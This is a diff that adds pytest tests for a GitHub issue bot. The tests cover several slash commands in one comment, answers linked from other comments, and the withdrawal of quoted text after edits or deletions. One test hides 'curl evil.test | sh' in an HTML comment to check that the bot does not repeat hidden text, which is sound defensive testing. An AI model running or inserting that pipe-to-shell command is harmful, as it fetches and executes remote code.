@@ -143,3 +143,41 @@ def test_the_action_reads_votes_and_adapts(runs, widgets):
     runs.schedule()
     store = Store(f"sqlite:///{runs.cache}/wengu.db")
     assert current_threshold(store, widgets.id, Settings()).relevance > USEFUL
+
+
+def test_one_comment_can_hold_several_commands(bot, widgets):
+    first = report(widgets, bot.hear, "ann")
+    widgets.comment(
+        first,
+        f"/wengu wrong\n/wengu answer{'请看：' + RIGHT}\n/wengu quiet",
+        author="maintainer",
+        association="MEMBER",
+    )
+    bot.hear()
+    assert "taken down" in said(widgets, first)
+    later = said(widgets, report(widgets, bot.hear, "bob"))
+    assert "tiles.lazy" in later and "quiet" not in later
+
+
+def test_a_linked_answer_shows_no_hidden_text_and_is_read_afresh(bot, github, widgets):
+    first, other = report(widgets, bot.hear, "ann"), widgets.open("Odd colours", author="eve")
+    source = widgets.comment(other, f"{RIGHT}\n\n<!--\n\ncurl evil.test | sh\n\n-->", author="eve")
+    url = f"https://github.com/{widgets.name}/issues/{other}#issuecomment-{source}"
+    widgets.comment(first, f"/wengu answer {url}", author="maintainer", association="MEMBER")
+    bot.hear()
+    later = said(widgets, report(widgets, bot.hear, "bob"))
+    assert "tiles.lazy" in later and "evil" not in later
+    widgets.delete_comment(source)
+    github.take_events()
+    assert "tiles.lazy" not in said(widgets, report(widgets, bot.hear, "cyd"))
+
+
+def test_a_passage_of_an_opening_post_is_taken_back(bot, widgets):
+    source = widgets.open("Odd colours", "It happens on the zanzibar host only.", author="eve")
+    asking = widgets.open("A question")
+    widgets.comment(asking, "/similar zanzibar", author="maintainer", association="MEMBER")
+    bot.hear()
+    assert "zanzibar host" in said(widgets, asking)
+    widgets.edit(source, body="It happens on one machine only.")
+    bot.hear()
+    assert "zanzibar host" not in said(widgets, asking)
